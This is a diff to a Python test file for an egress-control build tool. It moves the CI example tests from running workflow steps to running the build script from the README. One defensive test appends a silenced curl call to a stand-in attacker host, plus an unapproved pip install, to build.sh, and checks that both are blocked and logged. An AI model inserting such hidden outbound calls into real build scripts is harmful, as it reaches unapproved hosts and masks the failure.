@@ -1,6 +1,5 @@
 """The examples, run as their READMEs say. Each makes an ordinary install from the real index."""
 
-import json
 import re
 import shutil
 import subprocess
@@ -8,10 +7,10 @@ import sys
 from pathlib import Path
 
 import pytest
-import yaml
 
 from egress.backends.docker.images.catalog import default_image
 from examples.agent import __main__ as example
+from tests.docs.transcript import BLOCK
 from tests.review.browser import Browser
 from tests.support.cli import EGRESS, egress, environment, execute, read_env, read_records
 from tests.support.contents import PARTS, places_of
@@ -91,32 +90,30 @@ def checkout(tmp_path):
     return shutil.copytree(ROOT / "examples/ci", tmp_path / "checkout")
 
 
-def workflow_step(checkout, name):
-    steps = yaml.safe_load((checkout / "workflow.yml").read_text())["jobs"]["build"]["steps"]
-    script = next(step["run"] for step in steps if step.get("name") == name)
+def readme_build(checkout):
+    """The workflow is run by tests/action."""
+    ((_, script),) = BLOCK.findall((checkout / "README.md").read_text())
     script = f'egress() {{ "{sys.executable}" -m egress "$@"; }}\n{script}'
-    summary = {"GITHUB_STEP_SUMMARY": checkout.parent / "summary.md"}
-    return execute(["bash", "-ec", script], cwd=checkout, env=summary)
+    return execute(["bash", "-ec", script], cwd=checkout)
 
 
-def test_the_workflow_builds_from_the_lock_file_and_keeps_the_evidence(checkout):
-    for name in ("Build", "Collect the evidence"):
-        done = workflow_step(checkout, name)
-        assert done.status == 0, done.stderr
+def test_the_ci_example_builds_from_the_lock_file(checkout):
+    done = readme_build(checkout)
+    assert done.status == 0, done.stderr
     assert (
         "build.sh" in execute([sys.executable, "dist/sizes.pyz", "build.sh"], cwd=checkout).stdout
     )
-    bill = json.loads((checkout / "evidence/sbom.json").read_text())
+    bill = egress("export", "--format", "cyclonedx").json()
     assert {each["name"] for each in bill["components"]} == {"humanize", "tabulate"}
-    assert "humanize 4.12.3" in (checkout.parent / "summary.md").read_text()
+    assert "humanize 4.12.3" in (checkout / "summary.md").read_text()
 
 
 def test_a_build_that_hides_a_refusal_still_fails_the_job(checkout):
     with (checkout / "build.sh").open("a") as script:
         script.write("curl -s https://attacker.test/ || true\npip install six || true\n")
-    assert workflow_step(checkout, "Build").status == 123
+    assert readme_build(checkout).status == 123
     assert not (checkout / "dist").exists()
-    assert "attacker.test" in (checkout.parent / "summary.md").read_text().replace("\\", "")
+    assert "attacker.test" in (checkout / "summary.md").read_text().replace("\\", "")
     (listed,) = egress("runs", "--json").json()
     reasons = {each["reason"] for each in read_records(listed["folder"], decision="deny")}
     assert reasons == {"host-not-allowed", "package-not-allowed"}
